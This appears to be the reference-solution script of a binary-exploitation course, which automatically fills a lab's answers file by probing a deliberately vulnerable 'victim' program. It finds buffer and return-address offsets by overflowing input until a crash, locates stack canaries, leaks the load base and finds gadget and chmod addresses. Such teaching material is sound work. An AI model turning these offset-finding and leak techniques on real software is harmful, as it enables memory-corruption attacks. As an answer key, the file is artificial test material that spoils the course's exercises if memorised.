"""Completes a course folder with the reference solution: `python solve.py DIR`.

It overwrites the answers and the code there. The answers are found as a student would find them,
from the sources, from `inspect` and from the victim's own bugs, and never from the checker.
"""

import json
import re
import shutil
import sys
import tempfile
import tomllib
from pathlib import Path

import rewritelab
from rewritelab.course.kit import Notepad, p64, u64
from rewritelab.inspection.comparison import inspect
from rewritelab.inspection.listing import Line
from rewritelab.isa import find_isa
from rewritelab.rewriters import parse_defense


class Solver:
    """Each public method finds the answer of its name."""

    def __init__(self, folder: Path, victim: Path) -> None:
        self._folder, self._victim = folder, victim
        self._is_gate = (folder / "gate.c").exists()
        self._isa = find_isa(json.loads((folder / "lab.json").read_text())["isa"])

    def _lines(self, function: str) -> list[Line]:
        rows = inspect(self._victim, function, parse_defense("none")).rows
        return [row.before for row in rows if row.before]

    def _constant(self, names: str) -> int:
        text = "".join(path.read_text() for path in self._folder.glob("*.[ch]"))
        return int(re.findall(rf"(?:{names}) = (\d+)", text)[0])

    def _gadget(self, function: str) -> int:
        """Where the first jump leads, which is the branch for an operator."""
        targets = (re.findall(r"0x[0-9a-f]{4,}", line.text) for line in self._lines(function))
        own = {line.address for line in self._lines(function)}
        return next(int(found[-1], 16) for found in targets if found and int(found[-1], 16) in own)

    def _frame(self, seed: int = 1) -> list[int]:
        with rewritelab.process(self._victim, "token", "1", seed=seed) as victim:
            notepad = Notepad(victim)
            notepad.edit()
            memory = notepad.read(0, self.buffer_size() + 160)
        return [u64(memory[at:]) for at in range(0, len(memory), 8)]

    def _shortest_crash(self) -> int:
        with rewritelab.process(self._victim, "token", "1") as gate:
            for length in range(self._constant("PASSWORD_SIZE"), 2000, 8):
                gate.send(p64(length + 10)[:2] + p64(length + 8)[:2] + b"A" * (length + 8))
                if not gate.recv(gate.recv(2)[1]):
                    return length
        raise ValueError("no password crashes the gate")

    def buffer_size(self) -> int:
        return self._constant("NOTE_SIZE|DRAFT_SIZE")

    def return_address_in(self) -> str:
        return self._isa.link_register or "stack"

    def return_site(self) -> int:
        caller, callee = ("answer", "take_password") if self._is_gate else ("serve", "edit_note")
        [call] = (line for line in self._lines(caller) if f"<{callee}>" in line.text)
        return call.address + call.size

    def return_offset(self) -> int:
        if self._is_gate:
            return self._shortest_crash()
        site, frame = self.return_site(), self._frame()
        # A pointer into the stack, which lies above the program, can end in the same 12 bits.
        address = min(word for word in frame if word >> 40 and (word - site) % 4096 == 0)
        return 8 * max(n for n, word in enumerate(frame) if word == address)

    def canary_offset(self) -> int:
        with tempfile.TemporaryDirectory() as folder:
            guarded = Solver(self._folder, Path(folder, "victim"))
            rewritelab.rewrite(self._victim, defense="canary", output=guarded._victim)
            if self._is_gate:
                return guarded._shortest_crash()
            frames = zip(guarded._frame(seed=1), guarded._frame(seed=2), strict=True)
            return 8 * [first != second for first, second in frames].index(True)

    def base(self) -> int:
        return self._frame()[self.return_offset() // 8] - self.return_site()

    def frame_pointer_distance(self) -> int:
        """It points to serve's own saved frame pointer, just below its return address."""
        base = self.base()
        main = {base + line.address for line in self._lines("main")}
        offset = 8 * max(n for n, word in enumerate(self._frame()) if word in main)
        return offset - 8 + self._isa.frame_pointer_bias

    def pack_gadget(self) -> int:
        return self._gadget("pack")

    def post_gadget(self) -> int:
        return self._gadget("post")

    def hand_over_gadget(self) -> int:
        return self._gadget("hand_over")

    def pointer_account(self) -> int:
        return self._constant("ACCOUNTS")

    def chmod_address(self) -> int:
        return self._lines("chmod")[0].address

    def chmod_number(self) -> int:
        return 268 if self._isa.name == "x86_64" else 53  # fchmodat, in Linux's own tables


def solve(folder: Path) -> None:
    solver = Solver(folder, folder / "victim")
    lab = json.loads((folder / "lab.json").read_text())["lab"]
    answers = tomllib.loads((folder / "answers.toml").read_text())
    for key, value in answers.items():
        if hasattr(solver, key):
            answers[key] = value or getattr(solver, key)()
        else:
            answers[key] = "succeeded" if key == "under_relocate" else "blocked"
    lines = (f"{key} = {json.dumps(value)}\n" for key, value in answers.items())
    (folder / "answers.toml").write_text("".join(lines))
    [solution] = Path(__file__).parent.glob(f"lab{lab}.*")
    shutil.copy(solution, folder / ("plugin.c" if solution.suffix == ".c" else "solution.py"))


if __name__ == "__main__":
    solve(Path(sys.argv[1]))
